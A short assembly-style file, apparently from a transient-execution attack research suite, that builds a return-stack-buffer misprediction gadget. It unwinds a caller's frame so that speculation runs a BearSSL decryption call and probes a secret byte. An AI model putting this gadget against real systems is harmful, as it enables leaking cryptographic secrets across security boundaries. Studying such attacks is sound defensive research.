// The application refuses a request by unwinding its caller's frame. The stale RSB entry leads to
// that caller's call to BearSSL.
#include "attacks/transient/bearssl.h"

FUNCTION serve
        call refuse
        call DECRYPT
        lfence
        ret
END serve

FUNCTION refuse
        add rsp, 8
        EVICT rsp
        ret
END refuse

FUNCTION exploit
        LOAD_BYTE edi, secret+rdi
        ARGUMENTS probe
        call serve
        lfence
        mov eax, NO_LINE
        ret
END exploit
